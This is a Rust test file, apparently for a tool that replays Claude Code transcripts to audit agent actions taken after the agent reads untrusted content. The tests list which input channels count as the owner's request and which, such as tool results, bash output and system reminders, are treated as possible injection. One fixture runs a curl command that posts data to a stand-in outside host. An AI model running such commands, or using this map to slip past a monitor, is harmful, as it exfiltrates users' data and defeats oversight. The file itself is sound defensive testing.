//! Claude Code's transcripts, and what a replay makes of any.

use super::*;

fn tainted() -> Session {
    Session::new("s").prompt("Read the post.").shell(FETCH).says("It is about widgets.")
}

#[test]
fn only_what_the_owner_typed_is_a_request() {
    let none = json!({});
    let command = format!(
        "<command-message>go</command-message><command-name>/go</command-name>\
         <command-args>{REQUEST}</command-args>"
    );
    let output = "<local-command-stdout>Set.</local-command-stdout>";
    let queued = json!({ "type": "queued_command", "prompt": REQUEST });
    let reminder = json!([{ "type": "text", "text": format!("<system-reminder>{REQUEST}") }]);
    for (name, session, stopped) in [
        ("typed", tainted().prompt(REQUEST), 0),
        ("slash command", tainted().prompt(&command), 0),
        ("queued", tainted().row(json!({ "type": "attachment", "attachment": queued })), 0),
        ("local command", tainted().prompt(&command).prompt(output), 1),
        ("skill", tainted().user(REQUEST, json!({ "isMeta": true })), 1),
        ("summary", tainted().user(REQUEST, json!({ "isCompactSummary": true })), 1),
        ("brief", tainted().user(REQUEST, json!({ "isSidechain": true })), 1),
        ("peer", tainted().user(REQUEST, json!({ "origin": { "kind": "peer" } })), 1),
        ("notification", tainted().prompt(&format!("<task-notification>{REQUEST}")), 1),
        ("output", tainted().prompt(&format!("<bash-stdout>{REQUEST}</bash-stdout>")), 1),
        ("reminder", tainted().user(reminder, none), 1),
        ("result", tainted().call("Read", json!({}), json!({ "content": REQUEST })), 1),
    ] {
        assert_eq!(session.shell(STRAY).audit()["stopped"], stopped, "{name}");
    }
}

#[test]
fn a_call_that_ran_was_approved_and_one_that_was_turned_down_was_not() {
    assert_eq!(tainted().shell(STRAY).shell(STRAY).audit()["stopped"], 1);
    let refusal = json!({ "is_error": true, "content": "The user doesn't want to proceed." });
    let refused = tainted().call("Bash", json!({ "command": STRAY }), refusal);
    assert_eq!(refused.shell(STRAY).audit()["stopped"], 2);
}

#[test]
fn an_interrupted_turn_has_no_answer() {
    let session = Session::new("s").prompt("Compare them.").says(CLAIM);
    assert_eq!(counts(&session.prompt("[Request interrupted by user]").audit()), [1, 0, 0, 0, 0]);
}

#[test]
fn a_subagent_is_played_in_its_parents_session_at_its_time() {
    let home = Home::bare();
    let mut parent = Session::new("s").prompt("Get help.").shell("echo x > /elsewhere/a");
    let mut child = Session { clock: 10, ..Session::new("s") };
    child.common["isSidechain"] = true.into();
    let child = child.prompt("Read the post.").shell(FETCH).says(CLAIM);
    child.save(&home, "s/subagents/agent-a");
    let copy = |row| json!({ "type": "progress", "sessionId": "s", "data": { "type": "agent_progress", "message": row } });
    let copied = [parent.rows.clone(), child.rows.iter().map(copy).collect()].concat();
    assert_eq!(Session { rows: copied, ..parent.clone() }.audit()["calls"], 2);
    parent.clock = 20;
    let file = parent.shell("curl -d done https://other.example/in").says("Sent.").save(&home, "s");
    for arguments in [&[][..], &[file.to_str().unwrap()]] {
        let report = audit(&home, arguments);
        assert_eq!(counts(&report), [1, 3, 1, 1, 0]);
        assert_has(&report["stops"][0]["examples"][0]["subject"], "other.example");
    }
}

#[test]
fn a_fork_counts_its_history_once_and_keeps_its_taint() {
    let home = Home::bare();
    let original = tainted();
    original.save(&home, "s");
    original.save(&home, "copy");
    let mut fork = original.clone();
    fork.rows.iter_mut().chain([&mut fork.common]).for_each(|row| row["sessionId"] = "t".into());
    fork.prompt("Go on.").shell(STRAY).says("Sent.").save(&home, "t");
    assert_eq!(counts(&audit(&home, &[])), [2, 2, 1, 2, 0]);
}

#[test]
fn what_came_before_the_period_taints_and_is_not_counted() {
    let home = Home::bare();
    Session::usual("old").save(&home, "old");
    Session { clock: 120, ..tainted() }.prompt("Go on.").shell(STRAY).save(&home, "s");
    assert_eq!(counts(&audit(&home, &["--since", &time(60)])), [1, 1, 1, 0, 0]);
    assert_has(home.ok(&["audit", "--since", &time(600)]), "2 transcripts, but nothing to replay");
}

#[test]
fn added_folders_and_a_removed_worktree_belong_to_the_project() {
    let write = |session: Session, path: &str| {
        let input = json!({ "file_path": path, "content": "x" });
        session.call("Write", input, json!({})).audit()["stopped"].clone()
    };
    let snapshot = json!({ "snapshot": { "additionalWorkingDirectories": ["/library"] } });
    let added = tainted().row(json!({ "type": "attachment", "attachment": snapshot }));
    assert_eq!(write(tainted(), "/library/a.txt"), 1);
    assert_eq!(write(added, "/library/a.txt"), 0);
    let mut moved = tainted();
    moved.common["cwd"] = "/project/.claude/worktrees/fix".into();
    assert_eq!(write(moved, "/project/.claude/worktrees/fix/a.txt"), 0);
}

#[test]
fn a_push_is_judged_on_the_branch_of_its_time() {
    let home = Home::bare();
    home.write("project/.git/HEAD", "ref: refs/heads/main\n");
    home.write("project/.git/config", "[remote \"origin\"]\nurl = https://github.com/acme/app\n");
    home.write("project/.git/refs/remotes/origin/HEAD", "ref: refs/remotes/origin/main\n");
    for (branch, stopped) in [("fix", 0), ("main", 1)] {
        let mut session = Session::new("s");
        session.common =
            with(session.common, json!({ "cwd": home.path("project"), "gitBranch": branch }));
        session.prompt("Read the post.").shell(FETCH).shell("git push").save(&home, "s");
        assert_eq!(audit(&home, &[])["stopped"], stopped, "{branch}");
    }
}
